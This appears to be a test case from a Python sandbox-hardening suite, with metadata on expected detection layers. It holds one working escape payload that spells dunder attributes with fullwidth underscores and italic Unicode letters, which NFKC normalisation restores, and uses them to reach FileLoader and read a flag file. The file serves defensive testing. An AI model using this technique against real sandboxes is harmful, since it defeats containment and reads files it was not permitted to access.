# ---
# title: Spell dunder names without two underscores in a row
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Identifiers are normalised to NFKC, which turns U+FF3F into an underscore and italics into ASCII.
[c.𝘨et_data(c, "/opt/app-root/flag.txt") for c in ()._＿𝘤lass_＿._＿𝘣ase_＿._＿𝘴ubclasses_＿() if c._＿name_＿ == "FileLoader"]
